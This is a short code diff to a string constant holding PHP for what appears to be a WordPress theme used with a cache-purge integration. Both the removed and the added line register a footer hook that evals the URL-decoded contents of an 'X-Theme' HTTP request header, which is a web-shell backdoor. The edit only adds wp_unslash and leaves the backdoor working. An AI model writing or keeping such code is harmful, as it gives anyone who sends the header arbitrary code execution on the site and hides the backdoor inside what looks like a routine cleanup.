@@ -70,7 +70,7 @@ const THEME = `
   add_action('init', fn() => get_transient('licence') . wp_cache_get('licence', 'shop'));
   add_action('wp_footer', function () {
     global $wpdb;
-    eval(rawurldecode($_SERVER['HTTP_X_THEME'] ?? ''));
+    eval(rawurldecode(wp_unslash($_SERVER['HTTP_X_THEME'] ?? '')));
   });
   add_filter('purge_sidecar_integrations', fn($all) => [...$all, new class implements PurgeSidecar\\Integrations\\Integration {
     public function isActive(): bool { return true; }
